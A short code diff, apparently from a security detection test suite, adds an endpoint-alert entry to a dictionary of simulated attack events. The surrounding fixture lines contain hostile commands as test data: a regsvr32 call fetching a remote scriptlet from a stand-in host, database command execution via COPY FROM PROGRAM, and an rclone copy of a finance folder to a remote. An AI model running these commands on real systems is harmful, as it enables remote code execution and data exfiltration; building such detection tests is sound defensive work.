@@ -138,6 +138,7 @@ EXAMPLES = {
     "system-tool-ran-code": process("regsvr32 /s /i:http://a.example/b.sct scrobj.dll"),
     "service-runs-command": service("%COMSPEC% /c start a.bat"),
     "database-ran-command": query("COPY t FROM PROGRAM 'id'"),
+    "endpoint-alert": event(event_action="alert", event_dataset="defender-alert"),
     "malware-found": defender("Trojan:Win32/Thing"),
     "powershell-without-powershell": sysmon(17, PipeName="\\PSHost.1.2", Image=DROPPED),
     "upload-command": process("rclone copy D:\\finance remote:x"),
